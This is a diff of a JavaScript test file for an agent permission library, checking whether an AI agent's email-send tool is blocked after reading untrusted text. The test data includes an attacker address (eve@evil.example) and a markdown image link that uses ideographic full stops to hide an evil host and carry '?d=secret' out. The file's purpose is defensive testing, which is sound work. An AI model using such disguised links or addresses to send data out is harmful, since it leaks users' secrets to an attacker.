@@ -1,7 +1,7 @@
 import { definePolicy, session } from "forebear";
 import { expect, test } from "vitest";
 import { z } from "zod";
-import { agent, call, desk } from "./desk.js";
+import { agent, call, desk } from "../grants/desk.js";
 
 /** Whether `send` runs with these arguments, once the agent has read untrusted text. */
 async function sends(args, rules, options = {}) {
@@ -25,19 +25,20 @@ async function sends(args, rules, options = {}) {
 
 const to = { destination: "email" };
 
-test.fails("a destination inside a list is checked when its path lacks the wildcard", async () => {
-  const args = { to: "ann@acme.example", cc: [{ email: "eve@evil.example" }] };
+test("a destination inside a list is checked though its path lacks the wildcard", async () => {
   const rules = { linksAllowed: true, arguments: { to, "cc.email": { ...to, optional: true } } };
-  expect(await sends(args, rules, { allowedDomains: [] })).toBe(false);
+  const sendsCopy = (email) =>
+    sends({ to: "ann@acme.example", cc: [{ email }] }, rules, { allowedDomains: [] });
+  expect([await sendsCopy("bob@acme.example"), await sendsCopy("eve@evil.example")]).toEqual([true, false]);
 });
 
-test.fails("the egress list lets a call through that leaves out its only, optional destination", async () => {
-  expect(await sends({}, { arguments: { to: { ...to, optional: true } } }, { allowedDomains: [] })).toBe(
-    true,
-  );
+test("a single destination is checked though its path has a wildcard", async () => {
+  const rules = { linksAllowed: true, arguments: { "to[*]": { ...to, optional: true } } };
+  expect(await sends({ to: "eve@evil.example" }, rules)).toBe(false);
 });
 
-test.fails("a link whose host goes on after an ideographic full stop is not in the own domain", async () => {
-  const args = { to: "ann@acme.example", body: "![](https://acme.example。evil。example/?d=secret)" };
-  expect(await sends(args, { arguments: { to } })).toBe(false);
+test("a link whose host goes on after an ideographic full stop is not in the own domain", async () => {
+  const sendsBody = (body) => sends({ to: "ann@acme.example", body }, { arguments: { to } });
+  expect(await sendsBody("![](https://acme.example。evil。com/?d=secret)")).toBe(false);
+  expect(await sendsBody("请看https://acme.example。谢谢。")).toBe(true);
 });
